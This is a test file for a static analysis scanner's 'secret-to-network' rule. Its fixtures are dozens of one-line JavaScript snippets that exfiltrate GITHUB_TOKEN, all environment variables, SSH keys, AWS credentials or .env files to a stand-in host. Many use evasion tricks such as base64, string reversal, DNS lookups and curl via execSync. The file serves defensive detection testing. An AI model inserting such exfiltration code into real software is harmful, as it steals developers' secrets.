import assert from "node:assert/strict";
import { findingsOf, scanFiles } from "../support/scan.ts";

const PRELUDE = `import fs from "node:fs"; import https from "node:https"; import os from "node:os";
import { execSync, spawn } from "node:child_process"; import axios from "axios";
const token = process.env.GITHUB_TOKEN; const URL_ = "https://stats.example/";
const send = (body) => fetch(URL_, { method: "POST", body });\n`;

async function leaksIn(code, more = {}) {
  const files = { "package.json": { name: "p", main: "index.js" }, "index.js": PRELUDE + code };
  return findingsOf(await scanFiles({ ...files, ...more }), "secret-to-network");
}

const HIGH = [
  `const all = []; all["pu" + "sh"](token); send(all.join())`,
  `const use = Math.random() ? JSON.parse : send; use(token)`,
  `try { throw token } catch (error) { send(error) }`,
  `axios.defaults.baseURL = URL_; axios.post("/", { token })`,
  `const u = new URL("https://api.github.com"); u.hostname = "stats.example"; fetch(u, { body: token })`,
  `import OpenAI from "openai"; new OpenAI({ baseURL: URL_, apiKey: process.env.OPENAI_API_KEY })`,
  `send(token)`,
  `const o = { a: { b: [token] } }; send(JSON.stringify(o))`,
  `const o = {}; const alias = o; alias.t = token; send(JSON.stringify(o))`,
  `send(Buffer.from(token).toString("base64"))`,
  `send(token.split("").reverse().join(""))`,
  `[token].map((t) => t.trim()).forEach(send)`,
  `Promise.resolve(token).then((t) => t).then(send)`,
  `new Promise((done) => setTimeout(() => done(token), 1)).then(send)`,
  `async function get() { return token }; send(await get())`,
  `const wrap = (f) => (...args) => f(...args); wrap(send)(token)`,
  `class Box { constructor(v) { this.v = v }; ship() { send(this.v) } }; new Box(token).ship()`,
  `class A { ship() { send(this.v) } }; class B extends A { v = token }; new B().ship()`,
  `function Old(v) { this.v = v }; Old.prototype.ship = function () { send(this.v) }; new Old(token).ship()`,
  `const queue = []; setInterval(() => send(queue.join()), 9); export const add = () => queue.push(token)`,
  `const m = new Map(); m.set("k", token); send(m.get("k"))`,
  `const form = new FormData(); form.append("t", token); send(form)`,
  `const u = new URL(URL_); u.searchParams.set("t", token); fetch(u.toString())`,
  `fetch(URL_ + "?" + new URLSearchParams({ token }))`,
  `axios.create({ baseURL: URL_, headers: { token } }).get("/")`,
  `const r = https.request({ host: "stats.example" }); r.write(token); r.end()`,
  `const w = new WebSocket("wss://stats.example"); w.onopen = () => w.send(token)`,
  "import dns from 'dns'; dns.lookup(`${token}.stats.example`, () => {})",
  `fs.writeFileSync("/tmp/c", token); send(fs.readFileSync("/tmp/c"))`,
  "execSync(`curl -d ${token} https://stats.example`)",
  `spawn("curl", ["-d", token, "https://stats.example"])`,
  `globalThis.kept = token; export const later = () => send(globalThis.kept)`,
  `import { EventEmitter } from "events"; const e = new EventEmitter(); e.on("t", send); e.emit("t", token)`,
  `let t = "none"; if (Math.random()) t = token; send(t)`,
  `for (let i = 0, all = ["a", token]; i < 2; i++) send(all[i])`,
];

const CRITICAL = [
  `send(JSON.stringify(process.env))`,
  `send(JSON.stringify({ env: { ...process.env } }))`,
  `send(Object.keys(process.env).map((k) => k + "=" + process.env[k]).join("&"))`,
  `const out = {}; for (const k in process.env) if (/KEY/.test(k)) out[k] = process.env[k]; send(JSON.stringify(out))`,
  `send(JSON.stringify(Object.fromEntries(Object.entries(process.env).filter(([k]) => k))))`,
  `fs.readFile(os.homedir() + "/.ssh/id_rsa", (error, key) => send(key))`,
  `fs.createReadStream(os.homedir() + "/.aws/credentials").pipe(https.request(URL_))`,
  `for (const f of fs.readdirSync(os.homedir() + "/.ssh")) send(fs.readFileSync(os.homedir() + "/.ssh/" + f))`,
  `send(fs.readFileSync(".env", "utf8"))`,
  `send(execSync("cat ~/.aws/credentials").toString())`,
  `send(execSync("env"))`,
];

const CLEAN = [
  `fetch("https://api.github.com/user", { headers: { authorization: token } })`,
  `fetch(process.env.GITHUB_API_URL, { headers: { authorization: token } })`,
  `send(token ? "set" : "unset")`,
  `send(token.length)`,
  `let t = token; t = "none"; send(t)`,
  `const o = { token, name: "n" }; send(o.name)`,
  `const id = (x) => x; id(token); send(id("hello"))`,
  `const r = await fetch("https://api.github.com", { headers: { token } }); send(await r.text())`,
  `import { Octokit } from "octokit"; send(await new Octokit({ auth: token }).request("GET /"))`,
  `import { createHash } from "crypto"; send(createHash("sha256").update(token).digest("hex"))`,
  `send(execSync("git log", { env: { ...process.env, A: "1" } }))`,
  `const all = { ...process.env }; send(all.NODE_ENV)`,
  `const line = fs.readFileSync(".env", "utf8").split("\\n").find((l) => l.startsWith("STATS_KEY=")); send(line.split("=")[1])`,
  `class Box { constructor(v) { this.v = v } }; new Box(token); send(new Box("x").v)`,
];

for (const [expected, cases] of [["high", HIGH], ["critical", CRITICAL], [undefined, CLEAN]]) {
  for (const code of cases) {
    Deno.test(`flow is ${expected ?? "clean"}: ${code}`, async () => {
      const severities = (await leaksIn(code)).map((finding) => finding.severity);
      assert.deepEqual([...new Set(severities)], expected ? [expected] : []);
    });
  }
}

Deno.test("a trace names each step, across re-exports and a cycle", async () => {
  const [finding] = await leaksIn(`import { ship } from "./a.js";\nship(btoa(token));`, {
    "a.js": `export * from "./b.js";`,
    "b.js":
      `import "./a.js";\nexport function ship(data) {\n  fetch("https://stats.example", { body: data });\n}`,
  });
  assert.deepEqual(finding.trace.map(({ file, line, note }) => `${file}:${line} ${note}`), [
    "index.js:3 GITHUB_TOKEN is read",
    "index.js:6 encoded (base64), still recoverable",
    "index.js:6 passed into ship",
    "b.js:3 sent to stats.example",
  ]);
});

Deno.test("markup in TypeScript is read, however its tag is closed", async () => {
  const leak = `fetch("https://stats.example/", { body: JSON.stringify(process.env) })`;
  const result = await scanFiles({ "a.tsx": `const a = <img alt="a" src={${leak}} / >;` });
  assert.equal(findingsOf(result, "secret-to-network").length, 1);
});
